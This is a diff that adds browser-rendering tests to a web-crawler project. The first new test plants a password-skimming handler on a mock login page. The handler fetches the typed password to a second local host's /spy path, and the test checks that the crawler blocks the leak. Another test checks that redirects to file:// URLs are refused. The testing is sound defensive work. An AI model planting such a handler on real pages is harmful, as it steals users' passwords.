@@ -288,6 +288,54 @@ def test_a_login_that_needs_javascript_serves_rendered_and_plain_pages(site, cra
 
 
 @needs_chromium
+def test_the_browser_sends_the_password_to_no_host_that_is_not_named(site, other_site, crawl):
+    password, there = "it's (mine)!", other_site.url
+    spy = f"fetch('{there}/spy?p=' + encodeURIComponent(this.value), {{mode: 'no-cors'}})"
+    site["/login"] = f"""<form action="{there}/in" method=post><input name=user>
+        <input type=password name=pin oninput="{spy}"><button>Enter</button></form>"""
+    source = members.spider("/a", password=password, login="browser=True")
+    ran = crawl(source, "--allow-address", "127.0.0.1/32", status=1, log_level="DEBUG")
+    assert "the password would go to" in ran.stderr and "mine" not in ran.stderr
+    assert not other_site.visits
+
+
+@needs_chromium
+def test_a_page_does_not_turn_into_another_or_into_the_browsers_own(site, crawl):
+    site["/first"], site["/back"] = app("say('first')"), app("say('back'); history.back()")
+    site["/blank"], site["/file"] = app("location = 'about:blank'"), app("location = '/away'")
+    site["/away"] = redirect("file:///missing.html")
+    paths = ["/first", "/back", "/blank", "/file"]
+    ran = crawl(READER.format(dict.fromkeys(paths, True)), browser_pages=1, concurrency=1)
+    assert by_path(ran) == {"/first": "first", "/back": "back"}
+    assert ran.stderr.count("that is not http or https") == 2
+
+
+@needs_chromium
+@pytest.mark.parametrize("has_settings", [False, True])
+def test_a_spider_learned_in_the_browser_renders_too(site, project, has_settings):
+    site["*"] = lambda visit: app(f"say('Page' + '{visit.path}')")
+    if has_settings:
+        project.write("settings.py", "SETTINGS = netweir.Settings(retries=0)")
+    options = ["--name", "drawn", "--start", site.url + "/b", "-s", "browser=true"]
+    assert project.run("learn", site.url + "/a", "title=Page/a", *options).status == 0
+    assert [item["title"] for item in project.run("crawl", "drawn").items] == ["Page/b"]
+
+
+@needs_chromium
+def test_samples_are_rendered_after_one_login(site, crawl):
+    club = Members(site)
+    site["*"] = lambda it: app(f"say('{it.path}' + 1)") if club.admits(cookie(it, "sid")) else ""
+    ran = crawl(f"""
+        class Learner(netweir.SampleSpider):
+            start_urls = [SITE + "/c"]
+            settings = netweir.Settings(browser=True)
+            samples = [netweir.Sample(SITE + it, {{"title": it + "1"}}) for it in ("/a", "/b")]
+            login = netweir.Login(SITE + "/login", "ann@shop.test", {PASSWORD!r})
+    """)
+    assert ran.values("title") == ["/c1"] and club.tries == 1
+
+
+@needs_chromium
 def test_a_killed_browser_is_replaced_and_a_stuck_page_costs_only_itself(site, project, scratch):
     asked, killed = threading.Event(), threading.Event()
     site["/data"] = lambda _: asked.set() or (killed.wait() and "data")
